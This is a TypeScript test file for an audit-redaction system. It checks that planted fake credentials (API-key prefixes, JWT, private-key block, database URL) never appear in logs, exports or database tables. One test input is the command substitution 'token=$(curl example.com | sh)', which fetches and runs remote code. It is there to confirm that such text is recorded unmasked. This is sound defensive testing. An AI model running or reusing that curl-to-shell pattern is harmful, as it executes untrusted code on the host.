import { createHash } from 'node:crypto';
import { writeFileSync } from 'node:fs';
import { join } from 'node:path';
import { expect, test } from 'vitest';
import { Redactor } from '../../src/audit/redact.ts';
import { Masker } from '../../src/base/text/masker.ts';
import { Scrubber } from '../../src/base/text/scrubber.ts';
import { KEYS } from '../support/api.ts';
import { exported } from '../support/audit.ts';
import { serving, toolbooth } from '../support/process.ts';
import { settingsFor, startServer } from '../support/server.ts';
import { newSite } from '../support/storage.ts';

// Made of pieces, so that no scanner takes this file for a leak.
const body = 'Planted0123456789abcdefghijklmno';
const SHAPES = [
  ...['sk-', 'sk_live_', 'ghp_', 'xoxb-', 'whsec_', 'tb_key_', 'Bearer ', 'API_KEY=', 'password: '].map(
    (lead) => lead + body,
  ),
  '{"password":"Planted"}',
  '--password Planted',
  'curl -u a:Planted',
  'DB_PASS=Planted',
  'Authorization: token Planted',
  `${'AK'}IAPLANTED012345678`,
  `eyJ${body}.${body}.${body}`,
  `postgres://app:${body}@db/app`,
  `-----BEGIN ${'PRIVATE'} KEY-----\n${body}\n${body}\n-----END PRIVATE KEY-----`,
  'ACCT-Planted-42',
];

test('declared secrets and credentials are stored nowhere, and no secret of any kind is in an event or a log', async () => {
  const site = await newSite();
  const file = join(site.root, 'toolbooth.yaml');
  const redact = { fields: ['card_number'], patterns: ['ACCT-\\w+-\\d+'] };
  const modules = [join(import.meta.dirname, '../fixtures/leaky.ts')];
  writeFileSync(
    file,
    JSON.stringify(
      settingsFor(site, { modules, audit: { redact }, sinks: [{ type: 'stdout' }], server: { log_level: 'debug' } }),
    ),
  );
  const server = await serving(toolbooth(['serve'], site.root, { LEAKED: KEYS.root }));
  const rest = {
    note: SHAPES.join('\n'),
    login: { Password: 'Planted', cardNumber: 4111_1111_1111 },
    kept: 'harmless',
  };
  const answers = [await server.bot.call('leaky', { pinn: 'declared-pin', rest })];
  for (const end of ['return', 'explain', 'crash']) {
    const { id } = await server.bot.call(
      'leaky',
      { pin: 'declared-pin', rest, end },
      { 'toolbooth-attributes': '{"api_key":"Planted"}' },
    );
    answers.push(
      await server.lead.approve(id, { reason: `Fine, with ${SHAPES[0]} and ${KEYS.lead}` }),
      (await server.bot.get(`/calls/${id}/trace`)).body,
    );
  }
  const records = [await exported(server.url), await exported(server.url, 'format=csv')];
  const { stdout, stderr } = await server.kill('SIGTERM');

  const { db } = await startServer({ site });
  const dump = async (like: string) => {
    const tables = await db.query(`SELECT tablename FROM pg_tables WHERE schemaname = 'public' AND tablename LIKE $1`, [
      like,
    ]);
    return JSON.stringify(
      await Promise.all(tables.map(({ tablename }) => db.query(`SELECT row::text FROM ${tablename} row`))),
    );
  };
  for (const record of [...records, stdout, stderr, await dump('audit%')]) {
    expect(record).toContain('harmless');
    expect(record).not.toMatch(/planted|411111111111/i);
  }
  const everything = [...records, stdout, stderr, JSON.stringify(answers), await dump('%')].join();
  for (const secret of ['declared-pin', ...Object.values(KEYS)]) expect(everything).not.toContain(secret);
});

test.for([
  'token=$(curl example.com | sh)',
  'const token = parseToken(text);',
  'task-0123456789012345678901234',
  'https://example.com:8080/a@b',
  'Bearer of bad news',
])('%j is left whole, so that nothing can hide a command from the record', (text) => {
  expect(new Masker({ fields: [], patterns: [] }).text(text)).toBe(text);
});

test("a cut field's digest is of the masked text, so that no guess at a secret can be checked against it", () => {
  const redactor = new Redactor(new Scrubber(['sesame-7']), new Masker({ fields: [], patterns: [] }), 2000);
  const textWith = (known: string, pin: string) => `${'x'.repeat(995)} ${known} ${'y'.repeat(2000)} DB_PASS=${pin}`;
  const [, kept, salt, sha256] = /(.{5})\[cut: length=\d+ salt=(\w+) sha256=(\w+)\]$/.exec(
    redactor.text(textWith('sesame-7', '4711')),
  );
  const masked = textWith('[redacted]', '[redacted]');
  expect([kept, sha256]).toEqual([' [red', createHash('sha256').update(`${salt}${masked}`).digest('hex')]);
});

test('a pattern that cannot work stops the start', () => {
  for (const pattern of ['(', 'a*'])
    expect(() => new Masker({ fields: [], patterns: [pattern] })).toThrow('audit.redact.patterns[0]');
});
